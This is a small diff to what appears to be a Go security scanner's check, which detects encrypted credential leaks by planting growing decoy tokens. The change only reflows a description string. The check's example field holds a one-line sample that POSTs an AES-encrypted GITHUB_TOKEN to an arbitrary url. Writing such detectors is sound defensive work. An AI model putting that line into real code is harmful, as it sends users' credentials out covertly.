@@ -20,8 +20,8 @@ var secretSealed = check{
 		Summary:  "What the server sent could not be decoded, but it grew when the planted credentials did.",
 		Risk: "vet runs a server that uses the network once more, with every decoy a thousand characters longer. A " +
 			"message that grows by as much, shrinks when the same calls are made with the usual decoys, and then " +
-			"grows again, carries one of them, however it is encrypted. A signature or a hash does not grow. One that " +
-			"grew only once is high, since that can be chance.",
+			"grows again, carries one of them, however it is encrypted. A signature or a hash does not grow. " +
+			"One that grew only once is high, since that can be chance.",
 		Example: "fetch(url, {method: 'POST', body: aes(process.env.GITHUB_TOKEN)})",
 		Fix:     "send each credential only to the service that issued it",
 	},
